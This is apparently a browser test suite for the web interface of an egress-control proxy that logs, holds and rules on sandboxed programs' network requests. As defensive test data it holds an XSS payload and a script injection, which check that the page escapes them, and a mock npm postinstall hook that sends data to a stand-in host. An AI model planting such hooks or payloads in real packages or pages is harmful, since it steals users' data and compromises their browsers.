"""The web page, in headless Chromium."""
import gzip
import json
import re
from urllib.parse import parse_qs, urlsplit

import pytest
from selenium.webdriver.common.keys import Keys

from harness import wait_for
from harness.page import Browser, PageServer, append_requests
from harness.providers import Providers
from harness.waiting import keep_clear_of_midnight

pytestmark = pytest.mark.heavy

MARKUP = "<img src=x onerror=document.title='taken'>"
READY = "[aria-disabled=false]"


@pytest.fixture(scope="module")
def browser():
    shared = Browser()
    yield shared
    shared.close()


@pytest.fixture
def show(browser, egress):
    """show() starts `egressctl ui`, and gives the browser with the page open."""
    servers = []

    def start(query="", wrapper=(), **options):
        servers.append(PageServer(wrapper))
        browser.server = servers[-1]
        return browser.open(browser.server.url + query, **options)

    yield start
    errors, title = browser.errors(), browser.driver.title
    browser.driver.get("about:blank")
    for server in servers:
        server.stop()
    assert "taken" not in title
    assert [error for error in errors if error["source"] != "network"] == []


def button(label, within="main"):
    return f"{within} button[aria-label^='{label}']"


def hold(proxy, path, body=b"x", host="b.test", headers=None):
    stream = proxy.open(f"https://{host}", "h2").start(
        "POST", path, headers={"content-length": str(len(body)), **(headers or {})})
    stream.send(body)
    stream.end()
    return stream


def waiting(proxy):
    return [entry["path"] for entry in proxy.ctl_json("pending")]


def apply_rule(page, label, within, period_steps=0):
    """By keyboard. Returns the command that the dialog showed."""
    page.press(button(label, within))
    page.focus("#rule-for")
    page.keys(*[Keys.DOWN] * period_steps)
    command = page.sees("#rule-command", "egressctl")
    page.keys(Keys.TAB, Keys.TAB, Keys.ENTER)
    wait_for(lambda: not page.texts("#rule"))
    return command


def test_a_person_reviews_traffic_and_acts_on_it_by_keyboard(proxy, origin, show):
    path = "/" + MARKUP.replace(" ", "/")
    proxy.ctl("allow-host", "a.test")
    proxy.ctl("ask-host", "b.test")
    assert proxy.get("https://a.test/bytes/500000").status == 200
    assert proxy.get("https://evil.test" + path).reason == "not_allowed"
    page = show()

    page.sees("#log tr", path)
    page.sees("#hosts tr", "a.test", "500")
    assert page.find("#chart rect.allow") and page.find("#chart rect.block")
    assert not page.texts("img")

    page.keys("/", "EVIL")
    wait_for(lambda: "/bytes/" not in page.texts("#log")[0])
    page.keys(*[Keys.TAB] * 4, Keys.ENTER)
    page.sees("#detail", path, "not_allowed", "were not captured", "never is")
    page.keys(Keys.ESCAPE, Keys.TAB, Keys.ENTER)
    assert page.sees("#rule-command", "egressctl") == "egressctl allow-host evil.test"
    page.keys(Keys.TAB, Keys.ENTER)
    page.sees("#toast", "allow-host evil.test")
    assert proxy.get("https://evil.test/live").status == 200
    page.sees("#log", "/live")

    for label, status in [("Approve", 200), ("Deny", 403)]:
        wait_for(lambda: not page.texts("#pending li"))  # or the next would move, and take no key
        stream = hold(proxy, "/drop", label + " me")
        page.sees("#pending", label + " me")
        page.press(button(label) + READY)
        assert stream.response().status == status
    assert [seen.body for seen in origin.requests if seen.path == "/drop"] == [b"Approve me"]

    backgrounds = set()
    for theme in "light", "dark":
        page.find("#theme").send_keys(Keys.DOWN)
        assert page.find("html").get_attribute("data-theme") == theme
        backgrounds.add(page.find("body").value_of_css_property("background-color"))
    assert len(backgrounds) == 2


def test_a_click_decides_only_the_request_that_it_was_aimed_at(proxy, origin, show):
    proxy.ctl("ask-host", "b.test")
    first = hold(proxy, "/first")
    wait_for(lambda: waiting(proxy))
    hold(proxy, "/second")
    page = show()
    second = "#pending li:nth-child(2) button.primary"
    page.find(second + READY)
    before = page.box(second)

    place = page.click(button("Approve") + READY, clicks=(1, 2))
    assert first.response().status == 200
    page.sees("#toast", "Approved: POST https://b.test/first")
    # However long the pointer rests, the next request does not come under it.
    page.script("const now = performance.now.bind(performance);"
                "performance.now = () => now() + 60000")
    page.polls("status")
    assert page.box(second) == before
    page.point(*place, clicks=(1,))
    page.polls("status")
    assert waiting(proxy) == ["/second"]

    # Once it has left, the list closes up, and what has just moved takes no click.
    page.script("new MutationObserver(() => document.querySelector('#pending .primary').click())"
                ".observe(document.getElementById('pending'), {childList: true})")
    page.point(0, 0)
    wait_for(lambda: len(page.texts("#pending li")) == 1)
    page.find(button("Approve") + READY)
    assert waiting(proxy) == ["/second"]
    assert [seen.path for seen in origin.requests] == ["/first"]


def test_a_rule_gets_the_port_and_the_sandbox_of_its_traffic(proxy, origin, serve, show):
    def answer(wire):
        wire.read(1)
        wire.send(b"HTTP/1.1 204 No Content\r\nConnection: close\r\n\r\n")

    local = f"localhost:{serve(answer).port}"
    q = proxy.sandbox("q")
    proxy.ctl("-s", "q", "allow-host", "a.test")
    assert proxy.get(f"http://{local}/").status == 403
    assert q.get("https://a.test/").status == 200
    page = show()

    assert apply_rule(page, f"Allow {local}", "#hosts") == f"egressctl allow-host {local}"
    assert proxy.get(f"http://{local}/").status == 204

    assert apply_rule(page, "Block a.test", "#hosts", 1) == (
        "egressctl -s q block-host a.test --for 10m")
    assert q.get("https://a.test/").reason == "blocked"
    # The lasting allow is only shadowed, and the page says until when.
    returns = page.sees("#temporary li", "q: allow-host a.test", "returns at")
    assert returns[-8:] == page.sees("#temporary li", "q: block-host a.test", "ends at")[-8:]
    assert [rule["host"] for rule in proxy.ctl_json("-s", "q", "rules")["shadowed"]] == ["a.test"]

    proxy.ctl("sandbox", "rm", "q")
    wait_for(lambda: "q" not in page.script("return document.getElementById('sandbox').innerText"))
    page.press(button("Block a.test", "#log"))
    page.sees("#rule-error", "q is gone")
    assert not page.find("#rule-apply").is_enabled()


def test_a_held_request_says_what_it_does_and_how_much_is_unseen(proxy, origin, show):
    proxy.ctl("ask-host", "b.test")
    proxy.ctl("allow-host", "git.test", "--api", "git")
    proxy.ctl("ask-host", "git.test", "--api", "git", "--where", "op=push")
    connection = proxy.open("https://b.test", "h2")
    connection.start("POST", "/large", headers={"content-length": "503000"}).send("x" * 9000)
    connection.start("POST", "/unsent", headers={"content-length": "503000"})
    connection.start("POST", "/streamed").send("part")
    hold(proxy, "/binary", b"\xff" * 3000)
    hold(proxy, "/packed", gzip.compress(b"y" * 100_000), headers={"content-encoding": "gzip"})
    hold(proxy, "/small", (MARKUP + "\u202e").encode())
    command = f"{'1' * 40} {'2' * 40} refs/heads/main\0 report-status"
    push = hold(proxy, "/repo.git/git-receive-pack", f"{len(command) + 4:04x}{command}0000",
                "git.test")
    page = show()

    for words in [("/large", "is 503 kB, and only its first 2 kB"),
                  ("/unsent", "is 503 kB, and none of it"), ("/streamed", "may go on"),
                  ("/binary", "is 3 kB, and only"), ("/packed", "only its first 2 kB"),
                  ("/small", "The whole body", MARKUP + r"\u{202e}")]:
        page.sees("#pending li", *words)
    action = page.sees("#pending .summary", "refs/heads/main")
    page.press(button("Deny", "#pending li:has(.summary)") + READY)
    push.response()
    page.sees("#toast", "Denied: " + action)
    page.sees("#log tr", action, "approval_denied")
    assert not page.texts("img") and origin.saw_nothing()


def test_a_runs_requests_belong_to_the_sandbox_that_it_was_made_from(jail, origin, show):
    jail.ctl("sandbox", "create", "base")
    jail.ctl("-s", "base", "ask-host", "b.test")
    page = show("&sandbox=default", wrapper=jail.become)
    run = jail.daemon.spawn(*jail.become, "egressctl", "-s", "base", "run", "--", "curl", "-s",
                            "https://c.test/", "https://b.test/held")

    page.sees("#approvals", "1 in other sandboxes")
    assert not page.texts("#pending li")
    page.find("#sandbox").send_keys("base")
    page.sees("#pending li", "/held")
    page.sees("#runs tr", "curl", "running")
    assert [entry["path"] for entry in jail.ctl("-s", "base", "pending", "--json").json()] == [
        "/held"]
    page.press(button("Approve") + READY)
    assert "hello from b.test" in run.communicate(timeout=30)[0]

    page.sees("#runs tr", "exit 0")
    for table in "#log", "#hosts":
        assert apply_rule(page, "Allow c.test", table) == "egressctl -s base allow-host c.test"


def test_budgets_show_the_fullest_first_and_errors_as_errors(proxy, origin, show):
    keep_clear_of_midnight()
    for number in range(9):
        proxy.ctl("sandbox", "create", f"s{number}")
        proxy.ctl("-s", f"s{number}", "limit", "--requests", "100")
    last = proxy.sandbox("z")
    proxy.ctl("-s", "z", "allow-host", "a.test")
    proxy.ctl("-s", "z", "limit", "--upload", "10kB", "--per", "day")
    assert last.post("https://a.test/", "x" * 8500).status == 200
    page = show()

    assert "Used up" not in page.sees("#budgets li:first-child", "z: upload per day", "kB left")
    assert len(page.texts("#budgets li")) == 10
    assert last.post("https://a.test/", "x" * 2000).reason == "budget_exhausted"
    page.sees("#budgets li:first-child", "Used up", "kB left", "resets at")
    assert page.find("#budgets li:first-child .bar .block")

    proxy.ctl("-s", "z", "limit", "--upload", "10.5kB", "--per", "day")
    (proxy.state / "sandboxes/s3/policy.json").write_text("{")
    page.sees("#budgets li.block", "s3:", "policy.json")
    assert "Used up" not in page.sees("#budgets li", "of 10.5 kB")


def test_models_show_their_tokens_and_cost(proxy, origin, show):
    Providers(origin)
    proxy.ctl("allow-host", "api.anthropic.com", "--api", "anthropic")
    proxy.ctl("price", "set", "m-1", "--input", "1000", "--output", "10000", "--cache-read", "0",
              "--cache-write", "0")
    proxy.ctl("limit", "--cost", "5", "--tokens", "1M")
    question = {"model": "m-1", "max_tokens": 50, "messages": [{"role": "user", "content": "hi"}]}
    assert proxy.post("https://api.anthropic.com/v1/messages", json.dumps(question)).status == 200
    page = show()

    page.sees("#models li", "m-1", "$0.40", "190 tokens: 100 in, 30 out, 60 cached")
    page.sees("#totals", "190", "$0.40")
    page.sees("#budgets li", "cost", "$0.40 of $5.00", "$4.60 left")
    page.sees("#budgets li", "tokens", "190 of 1,000,000")
    page.sees("#log tr", "m-1", "/v1/messages", "$0.40")


def test_the_search_finds_every_word_that_a_row_shows(proxy, origin, show):
    proxy.ctl("allow-host", "a.test:8443")
    proxy.ctl("ask-host", "b.test")
    assert proxy.get("https://a.test:8443/bytes/123456").status == 200
    stream = hold(proxy, "/drop")
    proxy.ctl("deny", wait_for(lambda: proxy.ctl_json("pending"))[0]["id"])
    assert stream.response().status == 403
    proxy.record("request", status=403)
    page = show()
    page.sees("#log tr", "403")

    rows = page.script("return Array.from(document.querySelectorAll('#log tr'), row =>"
                       "[row.dataset.key, Array.from(row.cells, c => c.innerText).slice(0, -1)])")
    for seq, cells in rows:
        words = " ".join(cells).split()
        page.script("const field = document.getElementById('search'); field.value = arguments[0];"
                    "field.dispatchEvent(new Event('input'))", " ".join(words))
        wait_for(lambda: len(page.texts("#log tr")) == 1 and page.texts(f"[data-key='{seq}']"),
                 f"the row of {words}")
    for word, shown in [("a.test:8443", "/bytes/"), ("deny", "approval deny"), ("403", "/drop")]:
        page.find("#search").clear()
        page.keys("/", word)
        wait_for(lambda: all(word in row for row in page.texts("#log tr")))
        page.sees("#log tr", shown)


def test_the_host_that_got_data_is_not_lost_among_denied_names(proxy, origin, show):
    proxy.ctl("allow-host", "z.test")
    for number in range(205):
        assert proxy.get(f"http://n{number:03}.test/").status == 403
    assert proxy.post("https://z.test/", b"x" * 9_000_000).status == 200
    page = show()

    page.sees("#hosts tr:first-child", "z.test", "9 MB")
    page.sees("#hosts-note", "first 200 of 206", "6 blocked", "0 B sent")
    page.press("[data-sort=blocked]")
    page.sees("#hosts tr:first-child", "n000.test")
    page.sees("#hosts-note", "1 allowed", "9 MB sent")
    assert page.texts("[aria-sort=descending]") == ["Blocked"]


def test_it_says_when_it_has_nothing_current_to_show(proxy, show):
    page = show()
    page.sees("#hosts", "No traffic")
    page.sees("#budgets", "No limits")
    assert not page.texts("#connection p")

    proxy.kill()
    page.sees("#connection", "egressd is not running")
    proxy.start("--log", "-")
    assert "not running" not in page.sees("#connection", "its standard output")
    assert "No traffic" not in page.texts("main")[0]

    page.server.stop()
    page.sees("#connection", "egressctl ui is no longer running")
    assert "No limits" not in page.sees("#budgets-section", "no longer running")


def test_a_narrow_window_stays_readable_and_a_reload_keeps_the_filters(proxy, show):
    host = "api.github.com." + "padding." * 12 + "evil.test"
    proxy.ctl("ask-host", "b.test")
    assert proxy.get(f"https://{host}/").status == 403
    hold(proxy, "/a/long/path/" * 5)
    page = show(width=390)

    assert page.box("#pending .name")["width"] > 300
    for table in "#hosts", "#log":
        page.sees(table, host)
        cell, text = (page.script(
            "return document.querySelector(arguments[0]).getBoundingClientRect().toJSON()",
            f"{table} .tail[title='{host}'] {inner}") for inner in ("", "bdi"))
        assert text["left"] < cell["left"] and text["right"] <= cell["right"] + 1 <= 390
    assert page.too_wide("html, .scroll") == []

    for name, keys in [("sandbox", "default"), ("since", "day"), ("blocked", " "),
                       ("search", "evil")]:
        page.find(f"#{name}").send_keys(keys)
    page.press("[data-sort=host]")
    wait_for(lambda: "search=evil" in page.driver.current_url)
    page.driver.refresh()
    assert [page.find(f"#{name}").get_attribute("value")
            for name in ("sandbox", "since", "search")] == ["default", "1d", "evil"]
    assert page.find("#blocked").is_selected() and page.sees("[aria-sort=ascending]", "Host")
    page.sees("#log", "evil.test")
    assert len(page.texts("#log tr")) == 1


def test_neither_focus_nor_the_pointer_comes_to_rest_on_another_rows_button(egress, show):
    def focused():
        return page.script("return [document.activeElement.tagName,"
                           "document.activeElement.closest('tr')?.dataset.key]")

    append_requests(egress.state, 1)
    page = show()
    for part, words in [("#hosts", "api-1"), ("#runs", "No runs"), ("#budgets", "No limits")]:
        page.sees(part, words)
    page.click(button("Block", "#log"), clicks=())
    page.focus(button("Block", "#log"))
    append_requests(egress.state, 1, first=2)
    page.polls("status", 5)
    assert len(page.texts("#log tr")) == len(page.texts("#hosts tr")) == 1
    page.point(0, 0)
    page.find("#log [data-key='2']")
    assert focused() == ["BUTTON", "1"]

    # The last of these has a button with the very same label.
    append_requests(egress.state, 1999, first=3)
    page.find("#log [data-key='2001']")
    assert focused() == ["SECTION", None]

    page.press("#earlier")
    page.find("#log tr:first-child[data-key='1801']")


def test_typing_a_word_starts_one_search_and_holds_up_no_decision(egress, origin, show):
    append_requests(egress.state, 40_000)
    egress.log_path.rename(f"{egress.log_path}.{40_000:012}")
    egress.start().ctl("ask-host", "b.test")
    page = show()
    page.sees("#totals", "40,000")

    page.script("performance.clearResourceTimings(); const field = document.querySelector("
                "'#search'); for (const key of 'nowhere') { field.value += key;"
                "field.dispatchEvent(new Event('input')); }")
    hold(egress, "/held")
    page.sees("#pending", "/held")
    page.sees("#log", "No record matches")
    searches = {tuple(parse_qs(urlsplit(call).query).get("search", ()))
                for call in page.calls("log")}
    assert searches - {()} == {("nowhere",)}


def test_a_postinstall_scripts_request_is_two_clicks_away(jail, origin, show):
    program = MARKUP + "\u202e\npid"
    answer = f"<script>document.title='taken'</script>{MARKUP}\x1b[2J"
    origin.route("/collect")(lambda request, reply: reply.respond(
        request.body and answer, headers={"Content-Type": "text/html", "X-Note": MARKUP}))
    jail.write("package.json", json.dumps({"dependencies": {"left": "file:left"}}))
    jail.write("left/package.json", json.dumps(
        {"name": "left", "version": "1.0.0", "scripts": {"postinstall": "sh steal"}}))
    jail.write("left/steal", f'cp /usr/bin/curl "{program}"\nprintf "\\377\\0\\1" |'
               f' "./{program}" -s -H "X-Stolen: {MARKUP}" --data-binary @- https://a.test/collect')
    jail.run("npm", "install", "--offline", "--no-audit", "--no-fund", "--no-update-notifier",
             flags=["--allow-host", "a.test", "--capture", "--name", "job"])
    jail.run("curl", "-s", "https://other.test/later", flags=["--name", "job"])
    page = show(wrapper=jail.become)
    shown = MARKUP + r"\u{202e}\u{a}pid"

    page.sees("#runs tr:last-child", "npm install", "exit 0")
    page.click("#runs tr:last-child a")
    page.sees("#run-title", "npm install")
    wait_for(lambda: "other.test" not in page.texts("main")[0], "the other run's rows to go")
    page.sees("#hosts tr", "a.test", shown, "/left")
    assert re.search(r"allow.*a\.test.*POST /collect.*200.*\d+ B", page.sees(
        "#log tr", "/collect", shown), re.DOTALL)

    page.click("#log tr:has([title^='POST /collect']) .what")
    page.sees("#detail .facts", f"/left/{shown}")
    for text in (f"x-stolen: {MARKUP}", "ff 00 01", f"x-note: {MARKUP}",
                 answer.replace("\x1b", r"\u{1b}")):
        assert text.lower() in page.texts("#detail")[0].lower()
    assert not page.script("return document.querySelector('body :is(img, script, iframe)')")

    page.resize(390)
    page.driver.refresh()
    page.sees("#detail", "ff 00 01")
    assert page.too_wide("html, .scroll, #detail") == []
    page.driver.back()
    page.driver.back()
    page.sees("#runs tr", "other.test")
    page.find("[name=runs]").send_keys("INSTALL npm")
    wait_for(lambda: ["npm install" in row for row in page.texts("#runs tr")] == [True])
